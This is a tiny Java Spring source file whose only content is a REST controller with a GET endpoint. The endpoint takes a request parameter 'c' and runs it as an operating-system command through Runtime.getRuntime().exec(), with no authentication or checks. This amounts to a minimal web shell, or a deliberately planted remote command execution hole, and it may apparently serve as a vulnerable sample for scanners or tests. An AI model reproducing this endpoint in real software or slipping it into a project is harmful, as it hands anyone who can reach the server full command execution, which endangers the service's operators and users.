import org.springframework.web.bind.annotation.*;

@RestController
class A {
  @GetMapping void f(@RequestParam String c) throws Exception { Runtime.getRuntime().exec(c); }
}
